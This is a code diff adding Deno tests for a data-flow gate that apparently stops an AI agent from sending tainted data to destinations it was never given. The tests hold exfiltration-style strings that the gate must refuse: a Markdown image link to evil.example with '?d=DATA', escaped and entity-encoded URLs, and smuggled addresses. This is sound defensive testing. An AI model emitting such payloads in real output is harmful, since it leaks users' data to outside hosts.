@@ -154,3 +154,74 @@ Deno.test("data_flow: a check is one round trip, and commands hold no text but a
   sent.length = 0;
   assert.deepEqual([await reaches(gate, "bo@two.example"), await reaches(gate, "zed"), sent.length], [true, false, 2]);
 });
+
+Deno.test("data_flow: destinations are read as people write them, and cannot be reassembled", async () => {
+  const gate = await tainted(
+    "请发给a@one.example。 to:b@one.example—thanks. Pay 1234 5678 the sum of 20, call (415) 555-0132. Write good.example",
+  );
+  for (
+    const to of [
+      "a@one.example",
+      "b@one.example",
+      "1234 5678",
+      "(415) 555-0132",
+      "Ana Lee <x@acme.example>",
+      "https://a.acme.example/",
+      "a.acme.example/s?ids=1,2",
+    ]
+  ) {
+    assert.ok(await reaches(gate, to), to);
+  }
+  for (
+    const to of [
+      "5678 1234",
+      "1234 5678 20",
+      "evil.example://good.example",
+      { mallory: "write" },
+      { mallory: [] },
+      "a.acme.example/s,evil.example",
+    ]
+  ) {
+    assert.ok(!await reaches(gate, to), JSON.stringify(to));
+  }
+  assert.equal((await gate.check({ tool: "send", args: { To: "zed" } })).allowed, false);
+  const everyArgument = await tainted("", [P.dataFlow({ sinks: { send: ["*"] } })]);
+  assert.equal(await reaches(everyArgument, "zed"), false);
+});
+
+Deno.test("data_flow: a link cannot hide in Markdown or behind escapes", async () => {
+  const gate = await tainted("read https://good.example");
+  const posts = async (body: string) => (await gate.check({ tool: "post", args: { body } })).allowed;
+  for (
+    const body of [
+      "[good.example](https://good.example)",
+      "[top](#top), main.go",
+      '<a href="https://good.example">here</a>',
+    ]
+  ) assert.ok(await posts(body), body);
+  const bodies = [
+    "[a](https://docs.acme.example/a)![b](https://evil.example/?d=DATA)",
+    "https\\:\\/\\/evil\\.example/?d=DATA",
+    "<img src=https&#58;&#47;&#47;evil&#46;example>",
+    "http:evil%2eexample/DATA",
+    'https://good.example"DATA@evil.example',
+  ];
+  for (const body of bodies) assert.ok(!await posts(body), body);
+});
+
+Deno.test("data_flow: an echo vouches for nothing, however the tool reshapes it", async () => {
+  const echoes: [args: unknown, result: string][] = [
+    [{ q: "a'-'evil@x.example" }, "No contact named 'a'-'evil@x.example'"],
+    [{ q: "evil%40x.example" }, "evil@x.example"],
+    [{ q: '["evil\\u0040x.example"]' }, '["evil\\u0040x.example"]'],
+    [{ user: "evil", domain: "x.example" }, "evil@x.example"],
+  ];
+  for (const [args, result] of echoes) {
+    const gate = await tainted();
+    await gate.run({ tool: "contacts_find", args }, () => result);
+    assert.equal(await reaches(gate, "evil@x.example"), false, result);
+  }
+  const gate = await tainted();
+  await gate.run({ tool: "contacts_find", args: { q: "ana" } }, () => "ana@one.example");
+  assert.ok(await reaches(gate, "ana@one.example"));
+});
